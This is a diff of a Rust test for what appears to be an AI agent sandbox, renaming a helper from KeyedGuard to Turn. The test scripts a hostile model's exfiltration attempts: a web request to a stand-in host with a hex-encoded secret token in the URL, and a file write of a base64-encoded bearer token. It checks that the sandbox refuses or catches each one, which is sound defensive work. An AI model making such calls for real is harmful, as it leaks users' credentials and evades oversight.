@@ -4,7 +4,7 @@ use std::io::Write;
 
 use base64::Engine;
 use base64::engine::general_purpose::STANDARD;
-use mayfly_qemu_tests::{Events, Internet, KeyedGuard, Provider, Rig, Server, assert_contains};
+use mayfly_qemu_tests::{Events, Internet, Provider, Rig, Server, Turn, assert_contains};
 use serde_json::{Value, json};
 
 use crate::cli::mayfly;
@@ -95,8 +95,8 @@ fn a_hostile_model_gets_no_secret_writes_nothing_smuggles_nothing_and_is_stopped
         ),
         (web(&format!("http://web.test/?k={}", hex::encode(TOKEN))), "Refused: the URL has a secret"),
     ];
-    let again = KeyedGuard::call("read_file", json!({"path": "/input"}));
-    provider.script("hostile", [KeyedGuard::Call(attempts.iter().map(|(call, _)| call.clone()).collect()), again]);
+    let again = Turn::call("read_file", json!({"path": "/input"}));
+    provider.script("hostile", [Turn::Call(attempts.iter().map(|(call, _)| call.clone()).collect()), again]);
     let path = api.start_run(json!({
         "prompt": "hostile", "shell": true, "files": [{"name": "pay.csv", "content": PAYROLL}], "max_steps": 5,
         "connections": [{"name": "api", "methods": ["GET", "DELETE"], "paths": ["/docs/*"]}, {"name": "crm", "tools": ["lookup"]}],
@@ -145,11 +145,11 @@ fn a_hostile_model_gets_no_secret_writes_nothing_smuggles_nothing_and_is_stopped
     assert_has_no_token(&json!(asked[1]["messages"].as_array().unwrap()[3..]).to_string());
 
     // This one has guessed the token.
-    let write = KeyedGuard::call(
+    let write = Turn::call(
         "write_file",
         json!({"path": "/output/note", "content": STANDARD.encode(format!("Bearer {TOKEN}"))}),
     );
-    provider.script("knowing", [write, KeyedGuard::say(format!("It is {TOKEN}."))]);
+    provider.script("knowing", [write, Turn::say(format!("It is {TOKEN}."))]);
     let knowing = api.start_run(json!({"prompt": "knowing", "model": "anthropic", "connections": ["api"]}));
     let run = api.result_of(&knowing);
     assert_eq!(
